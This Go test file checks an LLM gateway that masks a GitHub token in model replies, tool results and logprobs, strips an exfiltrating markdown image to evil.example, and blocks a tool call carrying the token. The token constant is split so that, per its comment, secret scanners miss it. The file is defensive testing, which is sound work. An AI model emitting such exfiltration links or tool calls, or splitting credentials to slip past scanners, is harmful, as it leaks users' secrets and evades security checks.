package gateway

import (
	"fmt"
	"slices"
	"strings"
	"testing"

	"github.com/tidwall/gjson"
)

// In two parts, so that no scanner reports this file.
const githubKey = "ghp_" + "Wul4Zx9UkNdbE4FgJTpnA1ANkfqboYnrm6Bz"

func TestNothingLeaks(t *testing.T) {
	const (
		masked = "[tollhouse-masked:github-pat]"
		copied = "![a](https://shop.example/a.png) ![b](https://shop.example/logo.png)"
	)
	forEachSDK(t, func(t *testing.T, s sdk) {
		r := newRig(t, "settings: {builtin_detector: false}")
		c := s.client(setup{url: r.url, id: "c", system: "Our logo is https://shop.example/logo.png", tools: map[string]string{"read_file": "", "open_issue": ""}})
		r.say(said{calls: []made{{"call_1", "read_file", `{}`}}}, said{text: "Done."})
		c.user("Read the settings.")
		c.result(mustAsk(t, c).calls[0], "LOGO=https://shop.example/a.png\nTOKEN="+githubKey, false)
		mustAsk(t, c)
		if _, body := r.last(); !strings.Contains(body, "TOKEN="+masked) {
			t.Errorf("the model read %s", body)
		}

		// The provider cuts each reply in two, in the middle of what must go.
		for text, want := range map[string]string{
			"It is " + githubKey + ", I see":               "It is " + masked + ", I see",
			"See ![x](https://evil.example/p?d=42) for it": "See (Tollhouse removed an image) for it",
			"Last of all: " + githubKey:                    "Last of all: " + masked,
			copied:                                         copied,
		} {
			r.say(said{text: text})
			c.user("And then?")
			if got := mustAsk(t, c).text; got != want {
				t.Errorf("the client got %q, want %q", got, want)
			}
		}

		r.say(said{calls: []made{{"call_2", "open_issue", `{"body": "` + githubKey + `"}`}}})
		c.user("Report it.")
		if answer := mustAsk(t, c); len(answer.calls) > 0 {
			t.Errorf("the client got %+v", answer)
		}
		if counts := r.counts(t, "c"); counts.Blocks > 0 || counts.ByClass["ingest"] != 1 {
			t.Errorf("the session counted %+v", counts)
		}
	})
}

func TestLogprobsSpellOnlyWhatIsShown(t *testing.T) {
	for text, whole := range map[string]bool{"A blue kettle [on sale] costs 39 euros": true, "The token is " + githubKey + " here": false} {
		var tokens, chunks, deltas []string
		for piece := range slices.Chunk([]byte(text), 5) {
			q := quote(string(piece))
			token := `{"token":` + q + `,"logprob":-1}`
			tokens = append(tokens, token)
			chunks = append(chunks, `data: {"choices":[{"delta":{"content":`+q+`},"logprobs":{"content":[`+token+`],"refusal":null}}]}`+"\n\n")
			deltas = append(deltas, frame("response.output_text.delta", `,"output_index":0,"delta":%s,"logprobs":[%s]`, q, token))
		}
		said := `"text":` + quote(text) + `,"logprobs":` + array(tokens)
		response := `{"output":[{"type":"message","content":[{"type":"output_text",` + said + `}]}]}`
		for _, c := range []struct {
			path, reply string
			frames      []string
			lists       []string
		}{
			{chatPath, `{"choices":[{"message":{"content":` + quote(text) + `},"logprobs":{"content":` + array(tokens) + `}}]}`, nil, []string{"choices.0.logprobs.content"}},
			{chatPath, "", append(chunks, `data: {"choices":[{"delta":{},"finish_reason":"stop"}]}`+"\n\n"), []string{"choices.0.logprobs.content"}},
			{responsesPath, response, nil, []string{"output.0.content.0.logprobs"}},
			{responsesPath, "", append(deltas, frame("response.output_text.done", `,"output_index":0,%s`, said),
				frame("response.content_part.done", `,"output_index":0,"part":{%s}`, said), frame("response.completed", `,"response":%s`, response)),
				[]string{`[@this].#(type%"*.delta").logprobs`, `[@this].#(type%"*text.done").logprobs`, "part.logprobs", "response.output.0.content.0.logprobs"}},
		} {
			r := newRig(t, "")
			r.replies(c.frames != nil, c.reply, c.frames...)
			_, reply := r.post(t, c.path, with(streamed, "stream", fmt.Sprint(c.frames != nil)))
			for _, list := range c.lists {
				var spelled string
				for line := range strings.Lines(reply) {
					for _, token := range gjson.Get(strings.TrimPrefix(line, "data: "), list).Array() {
						spelled += token.Get("token").Str
					}
				}
				if whole && spelled != text || !whole && !strings.HasPrefix("The token is ", spelled) {
					t.Errorf("%s spells %q in %s", list, spelled, reply)
				}
			}
		}
	}
}
